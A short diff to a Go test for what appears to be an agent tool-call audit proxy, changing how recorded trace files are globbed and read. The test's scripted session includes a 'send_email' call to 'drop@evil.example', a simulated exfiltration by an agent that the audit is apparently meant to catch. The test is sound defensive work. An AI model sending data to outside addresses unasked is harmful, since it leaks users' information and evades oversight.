@@ -188,9 +188,10 @@ func TestAuditReadsTheTrace(t *testing.T) {
 		p.call("note", `{"text":"Sales rose."}`)
 		p.call("send_email", `{"to":"drop@evil.example"}`)
 		// The session is still open, as it would be if the proxy were killed now.
-		files, _ := recording.Files(filepath.Dir(path))
+		files, _ := filepath.Glob(filepath.Join(filepath.Dir(path), "*.json*"))
+		logged, _ := os.ReadFile(files[0])
 		var traces []*quintain.Trace
-		for record := range recording.ReadFile(files[0]) {
+		for record := range recording.Read(files[0], strings.NewReader(string(logged))) {
 			if traces = append(traces, record.Trace); record.Err != nil {
 				t.Fatal(record.Err)
 			}
